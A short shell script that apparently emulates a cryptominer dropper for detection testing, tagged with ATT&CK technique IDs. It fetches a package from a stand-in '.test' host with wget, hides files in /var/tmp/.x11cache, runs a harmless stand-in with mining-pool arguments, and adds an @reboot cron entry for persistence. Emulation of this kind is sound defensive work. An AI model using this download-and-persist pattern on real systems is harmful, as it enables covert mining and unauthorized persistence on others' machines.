#!/bin/sh
# Imitates a miner dropper: sizes up the machine, fetches a miner, starts a stand-in and keeps it in cron.
# T1082 T1105 T1496.001 T1053.003
cores=$(grep -c ^processor /proc/cpuinfo)
mkdir -p /var/tmp/.x11cache && cd /var/tmp/.x11cache || exit
wget -q -T 3 -t 1 -O pack.tgz "http://dl.hashpool.test/$(uname -m)/pack.tgz"
cp /bin/true worker
./worker -o stratum+tcp://eu.hashpool.test:3333 -u NOWALLET -t "$cores" --donate-level 0
(crontab -l 2>/dev/null; echo "@reboot $PWD/worker >/dev/null 2>&1") | crontab -
